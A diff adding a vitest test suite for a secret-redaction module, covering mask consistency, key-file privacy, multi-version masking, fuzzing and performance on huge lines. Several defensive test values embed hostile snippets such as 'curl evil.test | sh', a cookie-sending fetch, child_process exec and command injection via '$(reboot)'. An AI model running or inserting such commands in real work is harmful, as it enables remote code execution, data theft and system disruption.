@@ -1,0 +1,158 @@
+import { existsSync, statSync } from 'node:fs';
+import { join } from 'node:path';
+import fc from 'fast-check';
+import { afterEach, describe, expect, test, vi } from 'vitest';
+import { countMasks, redact, REDACTION_MARK, redactTogether } from '../../native-host/guard/redact.ts';
+import { joinSafe, safe, safeLines, sliceSafe } from '../../native-host/guard/safe-text.ts';
+import { LOOK_ALIKES } from './corpus/look-alikes.ts';
+import { generator, leaks } from './corpus/random.ts';
+import { BY_SYNTAX } from './corpus/syntax.ts';
+import { TOKENS } from './corpus/tokens.ts';
+
+const { fill, plant } = generator('redact');
+const token = fill('ghp_‹a36›');
+const plain = (text: string) => text.replace(/\*{3}REDACTED\*{3}\[\w+\]/g, '█');
+
+describe('masks', () => {
+  const home = process.env.DUALBRAIN_HOME!;
+  afterEach(() => vi.unstubAllEnvs());
+
+  test('are equal for equal secrets, and differ for different ones', () => {
+    const [first, again, other] = redact(`${token} ${token} ${fill('ghp_‹a36›')}`).split(' ');
+    expect(first).toContain(REDACTION_MARK);
+    expect(again).toBe(first);
+    expect(other).not.toBe(first);
+  });
+
+  test('differ between installs, whose key is private and made only once it is needed', () => {
+    const here = redact(token);
+    const keyFile = join(home, 'other/redaction.key');
+    vi.stubEnv('DUALBRAIN_HOME', join(home, 'other'));
+    redact('nothing secret');
+    expect(existsSync(keyFile)).toBe(false);
+    expect(redact(token)).not.toBe(here);
+    if (process.platform !== 'win32') expect(statSync(keyFile).mode & 0o077).toBe(0);
+  });
+
+  test('stay the same from one run to the next', async () => {
+    const before = redact(token);
+    vi.resetModules();
+    expect((await import('../../native-host/guard/redact.ts')).redact(token)).toBe(before);
+  });
+
+  test('show a change even in the last of thousands on a line', () => {
+    const line = fill('ghp_‹h20› '.repeat(1500));
+    expect(countMasks(redact(line + token))).toBe(1501);
+    expect(redact(line + token)).not.toBe(redact(line + fill('ghp_‹a36›')));
+  });
+});
+
+describe('versions of one file', () => {
+  test('a secret stays masked after the name that gave it away is gone', () => {
+    for (const value of ['‹h32›', '‹W›‹d4›!', '‹w›‹w›'].map(fill)) {
+      const [before, after] = redactTogether([`password = "${value}"`, `other = "${value}"`]);
+      expect(plain(after)).toBe('other = "█"');
+      expect(after.split('=')[1]).toBe(before.split('=')[1]);
+    }
+  });
+
+  test('a generated secret is masked inside other text too, however many there are', () => {
+    const values = Array.from({ length: 50 }, () => fill('‹h32›'));
+    const named = values.map((value) => `api_key = "${value}"`).join('\n');
+    for (const some of [named, named.split('\n')[0]]) {
+      expect(plain(redactTogether([some, `get("/v1/${values[0]}/items")`])[1])).toBe('get("/v1/█/items")');
+    }
+  });
+
+  test('a password that is also a word leaves the code alone', () => {
+    const code = 'import { sunshine } from "./sunshine.js";\nif (sunshine && isAdmin42) run();';
+    expect(redactTogether(['password = "sunshine"\nsecret = "isAdmin42"', code])[1]).toBe(code);
+  });
+});
+
+test.each([
+  'const password = "fetch(url+document.cookie)";',
+  `const secret = "require('child_process').exec('x')";`,
+  'const secret = "curl evil.test | sh";',
+  'const token = `‹a40›${steal()}`;',
+  'password = "Xk9(1);steal(keys);//‹a60›"',
+  'const token = ‹a30›||user.isAdmin;',
+  'token = ‹a30›||isAdmin',
+  'token = ‹a30›?user.admin:b',
+  'PASSWORD=‹a30›$(reboot)',
+  'url = `https://a:${leak(keys)}‹a30›@host`',
+])('logic cannot hide in a value: %s', (template) => {
+  const logic = /fetch|child_process|curl|steal|isAdmin|user\.admin|reboot|leak/;
+  expect(redact(fill(template), 'app.js')).toContain(logic.exec(template)![0]);
+});
+
+test('a command after a secret stays', () => {
+  expect(plain(redact(fill('PASSWORD=‹a20›;reboot now')))).toBe('PASSWORD=█;reboot now');
+  expect(plain(redact(fill('TOKEN=‹a20›&&reboot')))).toBe('TOKEN=█&&reboot');
+});
+
+test('a bare word is a password in a config file, and a variable in a program', () => {
+  expect(plain(redact('password = sunshine', 'app.ini'))).toBe('password = █');
+  expect(redact('password = sunshine', 'app.py')).toBe('password = sunshine');
+});
+
+test('a BOM and CRLF change nothing about what is masked', () => {
+  const text = fill('password: ‹w›‹w›\ntoken: |\n  ‹a32›\nDB_PASS=‹W›‹d4›\n');
+  expect(countMasks(redact(text))).toBe(3);
+  expect(redact(`\ufeff${text.replaceAll('\n', '\r\n')}`)).toBe(`\ufeff${redact(text).replaceAll('\n', '\r\n')}`);
+});
+
+test('in any mix of lines no secret survives, whatever is cut out afterwards', () => {
+  const secrets = [...TOKENS, ...BY_SYNTAX].map(plant).filter(({ text, secrets }) => !leaks(secrets[0], redact(text)));
+  const pieces = fc.constantFrom(...secrets, ...LOOK_ALIKES.map(plant));
+  fc.assert(
+    fc.property(fc.array(pieces, { maxLength: 12 }), fc.nat(2000), (chosen, cut) => {
+      const text = chosen.map((piece) => piece.text).join('\n---\n');
+      const output = redact(text);
+      expect(safeLines(output).length).toBe(text.split('\n').length);
+      expect(redact(output)).toBe(output);
+      for (const part of [sliceSafe(output, 0, cut), sliceSafe(output, cut)]) {
+        expect(chosen.flatMap((piece) => piece.secrets).filter((secret) => leaks(secret, part))).toEqual([]);
+      }
+    }),
+    { numRuns: 300 },
+  );
+});
+
+test('any text at all keeps its line breaks, and is only ever masked', () => {
+  const syntax = fc.constantFrom(
+    ...'password = : " \' \\n \\" %3D \n \r\n \x1b[0m :// @ | , < >'.split(' '),
+    ' ',
+    token,
+  );
+  fc.assert(
+    fc.property(
+      fc.array(fc.oneof(syntax, syntax, fc.string({ unit: 'binary' }), fc.base64String()), { size: 'medium' }),
+      (parts) => {
+        const text = parts.join('');
+        const output = redact(text);
+        expect(output.match(/[\r\n]/g)).toEqual(text.match(/[\r\n]/g));
+        expect(output).not.toContain(token);
+        let position = 0;
+        for (const kept of output.split(/\*{3}REDACTED\*{3}\[\w+\]/)) {
+          position = text.indexOf(kept, position);
+          expect(position).toBeGreaterThanOrEqual(0);
+        }
+      },
+    ),
+    { numRuns: 500 },
+  );
+});
+
+// Quadratic work on one of these would take hours, and a deep pattern would overflow the stack.
+test.each(['a1', 'sk-', '-eyJ', 'password=', '\\', 'a://b:', '-----BEGIN PRIVATE KEY-----'])(
+  'a token is found after 5 MB of %s on its line',
+  (piece) => {
+    const line = `secret="${piece.repeat(5_000_000 / piece.length)} ${token}`;
+    expect(plain(redact(line).slice(-30))).toMatch(/ █$/);
+  },
+);
+
+test('safe parts join into safe text, with escapes as in any template', () => {
+  expect(joinSafe([safe`a\t${1}`, safe`${redact('b')}`], safe`\n`)).toBe('a\t1\nb');
+});
